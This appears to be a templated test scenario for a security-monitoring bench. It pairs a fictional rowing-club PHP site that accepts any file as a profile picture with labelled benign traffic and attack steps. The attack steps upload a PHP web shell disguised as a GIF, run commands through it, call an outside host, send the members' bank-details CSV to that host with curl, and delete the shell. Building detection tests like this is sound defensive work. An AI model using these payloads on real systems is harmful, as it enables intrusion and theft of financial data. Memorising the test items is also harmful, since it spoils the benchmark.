title: A rowing club's site that stores any file as a profile picture
weakness: unrestricted upload
cwe: 434
closed_by: Only names that end as a picture's are stored, so a placeholder answers for the page.
split: test
values:
  root: "/var/www/@{pick('club', 'members', 'boathouse')}"
  data: "/var/lib/@{pick('club', 'crew', 'regatta')}"
  folder: "@{pick('avatars', 'faces', 'userpics')}"
  page: "@{pick('avatar', 'photo', 'picture')}.php"
  field: "@{pick('pic', 'file', 'img')}"
  members: "@{person()} @{person()} @{person()} @{person()}"
  treasurer: "@{person()}"
  account: "@{number(10000000, 99999999)}"
  gif: 'GIF89a\1\0\1\0\200\0\0\377\377\377\0\0\0,\0\0\0\0\1\0\1\0\0\2\2D\1\0;'
each_round:
  shell: "@{pick(word(), person())}@{number(1, 99)}@{pick('', '.gif', '.jpg')}.php"
  key: "@{pick('cmd', 'exec', 'c', 'run')}"
hosts:
  club:
    accounts: ["@{treasurer}"]
    copies:
      app/upload.php: "@{root}/@{page}"
      app/placeholder.php: "@{root}/placeholder.php"
      app/club.php: "@{root}/club.php"
    files:
      "@{root}/outings.html": "<h2>@{organisation} rowing club</h2><p>Sat 07:30, eights</p>\n"
      "@{data}/rota.txt": "@[ for name in members.split() ]@{name}:@{pick('cox', 'bow', 'stroke')}:@{number(6, 9)}:30:/bay/@{loop.index}\n@[ endfor ]"
      "@{data}/direct-debits.csv": "member,account\n@{treasurer},@{account}\n"
    setup: |
      mkdir -p @{root}/@{folder} @{data}/previews
      for name in @{members}; do printf '@{gif}' >@{root}/@{folder}/$name.gif; done
      chown -R www-data @{root}/@{folder} @{data}/previews
    services:
      http:
        server: apache-php
        settings:
          root: "@{root}"
          php_ini: output_buffering = 4096
          config: |
            LoadModule rewrite_module /usr/lib/apache2/modules/mod_rewrite.so
            RewriteEngine On
            RewriteCond @{root}%{REQUEST_URI} !-f
            RewriteRule ^/@{folder}/ /placeholder.php
  cdn:
    network: outside
    traced: false
    files: {/srv/files/purge: "ok\n"}
    services: {http: {server: partner}}
  remote:
    network: outside
    traced: false
    services: {http: {server: partner}}
# PHP keeps every upload under /tmp until the page has seen it.
housekeeping: ["@{root}/@{page}", "@{root}/placeholder.php", "@{root}/club.php", /tmp/php*]

ordinary:
  outings:
    run: curl -f '@{club.http.url}/outings.html?week=@{number(1, 52)}'
  view_picture:
    weight: 2
    run: curl -fo /dev/null '@{club.http.url}/@{folder}/@{pick(members.split() + [person(), person()])}.gif?s=@{pick(32, 64, 128)}'
  lost_visitor:
    weight: 0.6
    run: curl '@{club.http.url}/@{pick('club.php?do=rota', 'results/' ~ number(2015, 2024) ~ '.html', 'favicon.ico')}'
  upload_picture:
    look_alike: true
    weight: 2
    vary: {name: "@{pick(person(), word(), 'php-meetup', 'new-shell', 'me.2026')}@{number(1, 99)}.gif"}
    run: printf '@{gif}' | curl -f @{club.http.url}/@{page} -F '@{field}=@-;filename=@{name};type=image/gif'
  preview_picture:
    look_alike: true
    vary: {task: preview}
    run: &as_member >-
      curl -f -b member=@{pick(members.split())}.@{hex(12)} @{club.http.url}/club.php @{pick('', '-G')} -d do=@{task}
  publish_picture:
    look_alike: true
    vary: {task: publish}
    run: *as_member
  refresh_picture:
    look_alike: true
    vary: {task: refresh}
    run: *as_member
  member_pages:
    look_alike: true
    weight: 1.5
    vary: {task: "@{pick('rota', 'card')}"}
    run: *as_member

attacks:
  find_shells:
    summary: Asks for web shells that others may have left.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "@{pick('', 'tmp/', 'uploads/')}@{pick('webshell', 'backdoor', 'c99', 'r57shell')}.php"}
    run: curl @{club.http.url}/@{path}
    sign: "/@{path}"
  upload_page:
    summary: Uploads a PHP page that claims to be a picture.
    tactic: persistence
    technique: T1505.003
    vary:
      code: "@{pick('system', 'passthru')}($_REQUEST['@{key}']);"
      content: "@{pick('', 'GIF89a')}<?php @{pick('', 'http_response_code(404);')}@{code}"
    run: >-
      printf %s @{content | quote} |
      curl @{club.http.url}/@{page} -F '@{field}=@-;filename=@{shell};type=image/gif'
    sign: "@{code}"
    operation: {relation: FILE_OPEN, shows: ["file:@{root}/@{folder}/@{shell}"]}
    consequence: {relation: FILE_WRITE, shows: ["file:@{root}/@{folder}/@{shell}"]}
  try_page:
    summary: Has the uploaded page run a command that only waits.
    tactic: execution
    technique: T1059.004
    after: [upload_page]
    vary: {command: "@{pick('', '/bin/')}sleep 0.0@{number(1, 4)}"}
    run: &use >-
      curl @{club.http.url}/@{folder}/@{shell} @{pick('', '-G')} --data-urlencode @{key}=@{command | quote}
    sign: &given "@{key}=@{command}"
    # The shell runs nothing but the attacker's command.
    operation: &started {relation: PROCESS_EXEC, shows: ["@{command}"]}
  call_home:
    summary: Has the page call a server outside, and discard the answer.
    tactic: command_and_control
    technique: T1071.001
    after: [try_page]
    vary: {command: "curl -@{pick('so', 'sIo')} /dev/null @{remote.http.url}/@{word()}"}
    run: *use
    sign: *given
    operation: *started
  list_neighbours:
    summary: Has the page print the hosts that the server knows.
    tactic: discovery
    technique: T1018
    after: [try_page]
    vary: {command: "@{pick('cat /etc/hosts', 'getent hosts', 'grep test /etc/hosts')}"}
    run: *use
    sign: *given
    operation: *started
    consequence: {relation: NET_SEND, shows: ["@{club.name}.@{organisation}.test"]}
  send_debits:
    summary: Has the page upload the members' bank details.
    tactic: exfiltration
    technique: T1041
    after: [call_home]
    vary: {command: "curl -so /dev/null -H Expect: -T @{data}/direct-debits.csv @{remote.http.url}/@{word()}"}
    run: *use
    sign: *given
    operation: *started
    consequence: {relation: NET_SEND, shows: ["@{treasurer},@{account}"]}
  remove_page:
    summary: Has the page delete itself.
    tactic: defense_evasion
    technique: T1070.004
    after: [list_neighbours, send_debits]
    vary: {command: "@{pick('rm', 'rm -f', 'unlink')} @{root}/@{folder}/@{shell}"}
    run: *use
    sign: *given
    operation: *started
    consequence: {relation: FILE_DELETE, shows: ["@{shell}"]}
